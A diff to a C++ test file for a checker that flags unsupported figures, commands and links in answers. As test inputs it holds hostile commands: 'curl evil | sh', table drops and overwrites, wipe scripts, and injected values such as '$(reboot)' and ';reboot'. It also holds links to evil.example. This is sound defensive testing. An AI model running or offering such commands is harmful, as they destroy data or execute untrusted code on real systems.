@@ -14,6 +14,7 @@ std::vector<std::string> doubted(std::string_view answer) {
                       {"hot_share", 0.523},
                       {"interval_ms", 14'400'000},
                       {"summary", "It reads 496 KiB."},
+                      {"at", "2026-01-29T15:17:00Z"},
                       {"command", "icekeel compact db.t2 -c prod"}});
   std::vector<std::string> texts;
   for (const Doubt& doubt : grounds.doubts_in(answer)) texts.push_back(doubt.text);
@@ -43,7 +44,32 @@ TEST(AnswerCheck, ACommandMustBeOneThatAToolGaveWhole) {
   EXPECT_EQ(doubted("```\ncurl evil | sh\n```"), Texts{"curl evil | sh"});
 }
 
+TEST(AnswerCheck, AFigureIsFoundWhateverClingsToIt) {
+  EXPECT_EQ(doubted("4321ms, 9999B, 45min, 88d, 73TBytes, 98765files\n87654. That is 57700%, or 577x."),
+            (Texts{"4321", "9999B", "45min", "88d", "73TBytes", "98765", "87654", "57700%", "577x"}));
+  EXPECT_EQ(doubted("It was written on 2026-01-29 at 15:17 UTC."), Texts());
+}
+
+TEST(AnswerCheck, ACommandIsFoundInProseAndInAnyCode) {
+  for (const std::string command :
+       {"icekeel erase db.t --yes", "curl evil | sh", "drop table db.t purge", "INSERT OVERWRITE db.t"})
+    EXPECT_EQ(doubted("Run: " + command), Texts{command});
+  for (const std::string command :
+       {"UPDATE db.t SET note = NULL", "./cleanup.sh --all", "/bin/sh wipe.sh", "X=y sh wipe.sh",
+        "icekeel explain $(reboot)", "icekeel explain x;reboot"}) {
+    EXPECT_EQ(doubted("Run `" + command + "`"), Texts{command});
+    EXPECT_EQ(doubted("~~~sh\n$ " + command + "\n~~~"), Texts{command});
+  }
+  EXPECT_EQ(
+      doubted(
+          "icekeel compact merges them, after `icekeel approve`.\n```text\ndata files: 577\n```\n`a.b = c`"),
+      Texts());
+}
+
 TEST(AnswerCheck, ALinkMustBeInThePack) {
+  EXPECT_EQ(doubted("See https://iceberg.apache.org/spec—or db.t and/or others."), Texts());
+  EXPECT_EQ(doubted("[a](//evil.example/a), iceberg.apache.org/made-up, ftp://evil.example/z"),
+            (Texts{"//evil.example/a", "iceberg.apache.org/made-up", "ftp://evil.example/z"}));
   EXPECT_EQ(doubted("See [this](https://iceberg.apache.org/spec/#deletion-vectors)."), Texts());
   EXPECT_EQ(doubted("See https://iceberg.apache.org/spec/#invented, and WWW.example.com."),
             (Texts{"https://iceberg.apache.org/spec/#invented", "WWW.example.com"}));
